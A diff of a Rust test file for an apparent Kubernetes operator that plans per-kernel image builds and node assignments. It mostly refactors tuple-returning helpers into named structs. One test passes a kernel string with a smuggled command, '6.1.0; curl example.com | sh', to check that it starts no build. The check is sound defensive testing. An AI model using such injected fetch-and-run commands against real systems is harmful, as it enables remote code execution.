@@ -29,48 +29,69 @@ fn spec() -> NodeRuntimeSpec {
 }
 
 fn missing_its_image() -> NodeInstallation {
-    let orders = Assignment::new("m".parse().unwrap(), spec().payload().unwrap(), Time(at(10)));
-    let (spec, mut ledger) = (
-        NodeInstallationSpec::new(vec![orders]),
-        InstallerState::new(None, "boot".parse().unwrap()),
-    );
-    let orders = ledger.begin(&spec, Instant::now())[0].1;
-    ledger.failed(orders, Reason::ImageMissing, Message::clipped("missing"));
+    let assignment = Assignment::new("m".parse().unwrap(), spec().payload().unwrap(), Time(at(10)));
+    let spec = NodeInstallationSpec::new(vec![assignment]);
+    let mut installer = InstallerState::new(None, "boot".parse().unwrap());
+    let (_, assignment) = installer.begin(&spec, Instant::now())[0];
+    installer.failed(assignment, Reason::ImageMissing, Message::clipped("missing"));
     let mut installation = NodeInstallation::new("node", spec);
-    installation.status = Some(ledger.status());
+    installation.status = Some(installer.status());
     installation
 }
 
-/// The Jobs that are created, by image; the nodes that get a turn; and the Ready condition's reason.
-fn next(jobs: BTreeMap<String, BuildState>) -> (BTreeMap<String, String>, Vec<String>, String) {
+/// What one plan decides for the nodes of `KERNELS`.
+struct Next {
+    /// The names of the Jobs that are created, by image.
+    created: BTreeMap<String, String>,
+    /// The nodes that get a turn.
+    turns: Vec<String>,
+    /// The reason of the Ready condition.
+    reason: String,
+}
+
+fn next(jobs: BTreeMap<String, BuildState>) -> Next {
     let mut runtime = Runtime::new("m".parse().unwrap(), Ok(spec()));
-    (runtime.has_finalizer, runtime.builds) = (true, jobs);
+    runtime.has_finalizer = true;
+    runtime.builds = jobs;
     let labels: BTreeMap<String, String> =
         [("kubernetes.io/os", "linux"), ("kubernetes.io/arch", "amd64")]
-            .map(|it| (it.0.into(), it.1.into()))
+            .map(|(key, value)| (key.into(), value.into()))
             .into();
-    let (runtimes, installation) = ([runtime], missing_its_image());
+    let runtimes = [runtime];
+    let installation = missing_its_image();
     let nodes = KERNELS.map(|(name, kernel)| {
         let mut node = Node::new(name, &labels, true, "boot");
-        (node.kernel, node.installation) = (kernel, Some(&installation));
+        node.kernel = kernel;
+        node.installation = Some(&installation);
         node
     });
     let plan = plan(&runtimes, &nodes, &[], &Reservations::default(), at(30));
-    let created =
-        plan.runtimes[0].builds.create.iter().map(|it| (it.image.to_string(), it.name.clone()));
-    let turns = plan.nodes.iter().filter(|it| it.orders.is_some()).map(|it| it.name.to_owned());
-    let status = plan.runtimes[0].progress.status(None, None, &Time(at(30)));
-    (created.collect(), turns.collect(), status.conditions[0].reason.clone())
+    let created = plan.runtimes[0]
+        .builds
+        .create
+        .iter()
+        .map(|request| (request.image.to_string(), request.name.clone()));
+    let turns = plan
+        .nodes
+        .iter()
+        .filter(|writes| writes.assignments.is_some())
+        .map(|writes| writes.name.to_owned());
+    let status = plan.runtimes[0].status.to_api(None, None, &Time(at(30)));
+    Next {
+        created: created.collect(),
+        turns: turns.collect(),
+        reason: status.conditions[0].reason.clone(),
+    }
 }
 
 #[test]
 fn each_kernel_has_one_build_and_then_one_canary() {
-    let (jobs, turns, reason) = next(BTreeMap::new());
+    let Next { created: jobs, turns, reason } = next(BTreeMap::new());
     assert_eq!(Vec::from_iter(jobs.keys()), ["m:6.1.0", "m:6.12.1_deb"]);
     assert_eq!((turns.len(), &*reason), (0, "Installing"));
     let when = |state: BuildState| {
-        let (created, turns, reason) =
-            next(jobs.values().map(|it| (it.clone(), state.clone())).collect());
+        let Next { created, turns, reason } =
+            next(jobs.values().map(|job| (job.clone(), state.clone())).collect());
         assert!(created.is_empty());
         format!("{turns:?} {reason}")
     };
@@ -81,31 +102,39 @@ fn each_kernel_has_one_build_and_then_one_canary() {
     assert_eq!(when(BuildState::Succeeded(at(5))), "[] FailedToInstall");
 }
 
-/// The Jobs that are created for one node with this kernel, and its new orders.
-fn on_one_node(runtime: &Runtime, kernel: &str) -> (Vec<String>, Option<Vec<Assignment>>) {
+/// What one plan decides for a single node.
+struct NextOnNode {
+    /// The names of the Jobs that are created.
+    jobs: Vec<String>,
+    assignments: Option<Vec<Assignment>>,
+}
+
+fn on_one_node(runtime: &Runtime, kernel: &str) -> NextOnNode {
     let labels = [("kubernetes.io/os", "linux"), ("kubernetes.io/arch", "amd64")];
     let labels = BTreeMap::from(labels.map(|(key, value)| (key.to_owned(), value.to_owned())));
-    let (mut node, installation) = (Node::new("a", &labels, true, "boot"), missing_its_image());
-    (node.kernel, node.installation) = (kernel, Some(&installation));
+    let mut node = Node::new("a", &labels, true, "boot");
+    let installation = missing_its_image();
+    node.kernel = kernel;
+    node.installation = Some(&installation);
     let plan = plan(std::slice::from_ref(runtime), &[node], &[], &Reservations::default(), at(30));
-    let jobs = plan.runtimes[0].builds.create.iter().map(|order| order.name.clone()).collect();
-    (jobs, plan.nodes.into_iter().find_map(|node| node.orders))
+    let jobs = plan.runtimes[0].builds.create.iter().map(|request| request.name.clone()).collect();
+    NextOnNode { jobs, assignments: plan.nodes.into_iter().find_map(|node| node.assignments) }
 }
 
 #[test]
 fn the_turn_after_a_build_has_the_digest_that_it_pushed() {
     let mut runtime = Runtime::new("m".parse().unwrap(), Ok(spec()));
     runtime.has_finalizer = true;
-    let job = on_one_node(&runtime, "6.1.0").0.remove(0);
+    let job = on_one_node(&runtime, "6.1.0").jobs.remove(0);
     runtime.builds.insert(job.clone(), BuildState::Succeeded(at(20)));
     runtime.pushed.insert(job, DIGEST.parse().unwrap());
-    let orders = on_one_node(&runtime, "6.1.0").1.unwrap().remove(0);
-    assert_eq!(json!(orders.built_images), json!([{"image": "m:6.1.0", "digest": DIGEST}]));
-    assert_eq!(orders.revision, spec().payload().unwrap().revision());
+    let assignment = on_one_node(&runtime, "6.1.0").assignments.unwrap().remove(0);
+    assert_eq!(json!(assignment.built_images), json!([{"image": "m:6.1.0", "digest": DIGEST}]));
+    assert_eq!(assignment.revision, spec().payload().unwrap().revision());
 }
 
 #[test]
 fn what_a_kubelet_makes_up_as_its_kernel_starts_no_build() {
     let runtime = Runtime::new("m".parse().unwrap(), Ok(spec()));
-    assert!(on_one_node(&runtime, "6.1.0; curl example.com | sh").0.is_empty());
+    assert!(on_one_node(&runtime, "6.1.0; curl example.com | sh").jobs.is_empty());
 }
